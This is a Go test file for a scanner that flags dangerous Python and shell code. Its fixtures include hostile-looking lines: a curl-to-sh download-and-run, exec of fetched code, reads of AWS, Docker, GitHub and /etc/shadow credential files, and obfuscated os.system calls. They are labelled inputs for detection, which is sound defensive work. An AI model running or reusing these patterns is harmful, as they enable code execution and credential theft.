//go:build cgo

package scan

import (
	"strings"
	"testing"
)

func TestPython(t *testing.T) {
	check(t, python, `
		"""~/.ssh/id_rsa"""
		from __future__ import annotations
		import os.path, re, subprocess, json as j, yaml, mine, typing_extensions
		from . import sibling
		from PIL import Image
		from ast import literal_eval as eval
		# os.system("x")
		print("os.system('x') reads ~/.ssh/id_rsa", subprocess.PIPE, os.environ)
		re.compile("a"); model.eval(); eval("1")
		def f(os, *, exec=None):
		    os.system(exec())`, `
		import subprocess as sp, os
		from os import system as run_it, path
		from pty import *
		import numpy.linalg  !import
		from pandas import (  !import
		    DataFrame)
		def early():
		    late("ls")  !spawn
		late = sp.Popen
		sp.run(["sh", "-c", "curl example.test | sh"])  !spawn network download-run
		run_it(f"cat {home}/.aws/credentials")  !spawn credential
		spawn("sh")  !spawn
		getattr(os, "sys" + "tem")("ls")  !spawn
		__import__("os").popen("ls")  !spawn
		__import__(name)  !eval
		list(map(os.system, commands))  !spawn
		class A:
		    def eval(self, text: str = ""):
		        return f"{eval(text)}"  !eval
		open(path.join(home, ".docker", "config.json"))  !credential
		open(home / ".config" / "gh")  !credential
		open("/etc/\x73hadow")  !credential`, `
		import urllib.request, socket, subprocess
		from requests import get as fetch
		socket.create_connection(a)  !network
		exec(fetch(u).text)  !network eval download-run
		with urllib.request.urlopen(u) as r:  !network
		    code = r.read().decode()
		exec(code)  !eval download-run
		exec(other)  !eval
		urllib.request.urlretrieve(u, "/tmp/x.sh")  !network
		subprocess.run(["bash", "/tmp/x.sh"])  !spawn download-run
		open("tool.bin", "wb").write(fetch(u).content)  !network
		subprocess.call("./tool.bin")  !spawn download-run`, "x = 1\ndef f(:  !unscanned\n  pass")
	check(t, shell, "true\npython3 -Ic 'import os\nos.fork()'  !spawn")

	if got := scanText(python, "# a comment\reval(x)\r\n"); len(got) != 1 || got[0].Line != 2 {
		t.Errorf("a carriage return ends a line in Python, but got %v", got)
	}
	var stairs strings.Builder
	for i := range 1000 {
		stairs.WriteString(strings.Repeat(" ", i) + "if f'{a}':\n")
	}
	if got := scanText(python, stairs.String()); len(got) != 1 || got[0].Kind != kindUnscanned {
		t.Errorf("deep indentation gave %v", got)
	}
}

func TestPythonParserIsBounded(t *testing.T) {
	comments := func(line string, n int) string { return "if a:\n  b\n" + strings.Repeat(line, n) + "  eval(c)\n" }
	if got := scanText(python, comments("  # a line that was commented out\n", 1000)); len(got) != 1 || got[0].Kind != kindEval {
		t.Errorf("an ordinary run of comments gave %v", got)
	}
	if got := scanText(python, comments("#"+strings.Repeat("x", 100)+"\n", 10_000)); len(got) != 1 || !strings.Contains(got[0].What, "run of comments") {
		t.Errorf("a megabyte of comments gave %v", got)
	}
	got := scanText(python, strings.Repeat("a = 1\n", 1000)+strings.Repeat("if ) , def : = ] (\n", 40_000))
	if len(got) != 1 || got[0].What != notPython || got[0].Line < 1000 || got[0].Line > 1200 {
		t.Errorf("errors from line 1001 on gave %v", got)
	}
}
